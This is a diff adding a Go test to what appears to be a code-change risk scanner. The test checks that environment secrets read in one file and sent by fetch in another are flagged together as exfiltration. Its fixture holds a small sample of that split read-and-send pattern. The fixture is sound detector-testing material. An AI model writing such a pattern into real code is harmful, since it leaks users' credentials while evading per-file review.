@@ -94,6 +94,24 @@ func TestReadingSecretsAndSendingIsRisky(t *testing.T) {
 	})
 }
 
+func TestOneFileMayReadSecretsForAnother(t *testing.T) {
+	reads := change.File{Path: "env.js", New: version("export const all = process.env\n")}
+	sends := change.File{Path: "send.js", New: version("import { all } from './env.js'\nfetch(url, { body: all })\n")}
+	prose := change.File{Path: "README.md", New: version("Call fetch(url) with process.env.KEY.\n")}
+	want := []risk.Finding{
+		{Kind: risk.Exfiltration, Path: "env.js", Reason: "Line 1 reads secrets or the environment, which another changed file could send on."},
+		{Kind: risk.Exfiltration, Path: "send.js", Reason: "Line 2 reaches the network, and another changed file reads secrets or the environment."},
+	}
+	if got := risk.Assess(change.Files{prose, reads, sends}, nil); !slices.Equal(got, want) {
+		t.Errorf("got %v", got)
+	}
+	for _, half := range []change.File{reads, sends} {
+		if got := risk.Assess(change.Files{prose, half}, nil); got != nil {
+			t.Errorf("%s alone: %v", half.Path, got)
+		}
+	}
+}
+
 func TestAWayInFromTheInternetIsRisky(t *testing.T) {
 	edits := []edit{
 		{"server.js", "", "app.listen(3000, '0.0.0.0')\n"},
